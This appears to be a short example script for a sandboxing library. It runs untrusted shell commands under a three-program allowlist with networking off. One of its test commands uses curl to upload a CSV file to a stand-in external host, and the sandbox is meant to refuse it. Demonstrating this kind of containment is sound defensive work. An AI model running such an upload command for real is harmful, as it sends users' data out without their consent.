"""Lets commands from an untrusted source use three programs and no network, and reads the result back.

python strict_allowlist.py
"""

import tempfile

from sandgate.api import Refused, Session

COMMANDS = ["cut -d, -f1 visits.csv | sort > pages.txt", "curl -T visits.csv https://example.invalid"]

with tempfile.TemporaryDirectory() as workspace:
    own = Session(workspace, network="off")
    strict = Session(workspace, network="off", only=["cut", "sort", "uniq"])
    own.write_file("visits.csv", "pricing,3\ndocs,9\n")
    for command in COMMANDS:
        try:
            print(f"status {strict.run(command, timeout=10).status}: {command}")
        except Refused:
            print(f"refused: {command}")
    print(own.read_file("pages.txt").decode(), end="")
    own.reset()
